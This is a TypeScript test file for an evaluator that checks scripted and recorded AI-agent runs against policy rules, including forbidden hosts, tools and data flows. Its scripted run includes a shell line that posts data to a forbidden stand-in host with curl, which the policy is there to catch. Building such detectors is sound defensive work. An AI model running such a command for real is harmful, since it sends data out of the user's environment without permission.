import { join } from 'node:path';
import { build } from 'esbuild';
import { describe, expect, it } from 'vitest';
import { evaluate, type SavedEvaluation } from '../../policy/evaluator.js';
import type { Violation } from '../../policy/judge.js';
import type { Run } from '../../src/trace/run.js';
import { ROOT } from '../support/cli.js';
import { readPaths } from '../support/read.js';
import { corpus, describeWithShared } from '../support/shared.js';
import { slowIt } from '../support/slow.js';
import { classifier, load, NOW, script } from './script.js';

const { policy } = load(
  { kind: 'forbidden_tool', target: 'Write' },
  { kind: 'required_tool', target: ['Read', 'Grep'] },
  { kind: 'forbidden_link', target: ['user -> *', '* -> agent:*'] },
  { kind: 'max_sub_agents', target: 1 },
  { kind: 'max_depth', target: 1 },
  { kind: 'max_tokens', target: 500 },
  { kind: 'forbidden_host', target: 'out.test' },
  { kind: 'forbidden_flow', target: ['fetch -> send', 'read -> execute', 'agent:* -> write'] },
  { kind: 'must_pass_through', target: 'execute', through: ['Read', 'reviewer'] },
);

const told = (violations: Violation[]) =>
  violations.map(({ finding, provisional }) => ({ finding, provisional }));

function inOneGo({ events, ...run }: Run) {
  const evaluation = evaluate(policy, { run, classifier, now: NOW });
  return [...events.map((event) => told(evaluation.observe(event))), told(evaluation.finish())];
}

function restoredAtEachEvent({ events, ...run }: Run) {
  let saved: SavedEvaluation | undefined;
  const resume = () => evaluate(policy, { run, classifier, now: NOW }, saved);
  const during = events.map((event) => {
    const evaluation = resume();
    const violations = told(evaluation.observe(event));
    saved = JSON.parse(JSON.stringify(evaluation.save()));
    return violations;
  });
  return [...during, told(resume().finish())];
}

describe('evaluating event by event', () => {
  it.each([[[]], [['results' as const]]])(
    'finds the same with a save and restore between events (missing: %j)',
    (missing) => {
      const run = script('run', missing)
        .shell('main', 'curl "$URL"')
        .call('main', 'Read')
        .failedSpawn('nobody');
      run.delegate('main', 'reviewer', () =>
        run.delegate('reviewer', '__proto__', () => run.fetch('__proto__', 'https://docs.test')),
      );
      run
        .spend('main', 900)
        .handOff('main', 'poster')
        .shell('poster', 'curl -d x https://out.test')
        .call('poster', 'Write');
      const expected = inOneGo(run.run());
      expect(new Set(expected.flat().map(({ finding }) => finding.rule)).size).toBe(policy.rules.length);
      expect(restoredAtEachEvent(run.run())).toEqual(expected);
    },
  );

  slowIt('keeps its state small over 5,000 calls', () => {
    const long = script();
    for (let call = 0; call < 5000; call++) long.fetch('main', `https://host${call}.test`);
    const { events, ...run } = long.run();
    const evaluation = evaluate(policy, { run, classifier, now: NOW });
    for (const event of events) evaluation.observe(event);
    expect(JSON.stringify(evaluation.save()).length).toBeLessThan(3000);
  });

  it('loads no package but the glob matcher and the hash for ids', async () => {
    const { metafile } = await build({
      entryPoints: [join(ROOT, 'policy/evaluator.ts')],
      bundle: true,
      write: false,
      metafile: true,
      platform: 'node',
    });
    const packages = Object.keys(metafile.inputs).flatMap(
      (path) => /node_modules\/([^/]+)/.exec(path)?.[1] ?? [],
    );
    expect([...new Set(packages)].sort()).toEqual(['@noble', 'picomatch']);
  });
});

describeWithShared('evaluating real runs', () => {
  slowIt('finds the same with a save and restore between events', async () => {
    const { runs } = await readPaths(corpus('claude-code/baseline-project'));
    const teams = runs
      .filter(({ events }) => events.length < 400 && events.some(({ kind }) => kind === 'link'))
      .slice(0, 8);
    expect(teams.length).toBeGreaterThan(0);
    for (const run of teams) expect(restoredAtEachEvent(run)).toEqual(inOneGo(run));
  });
});
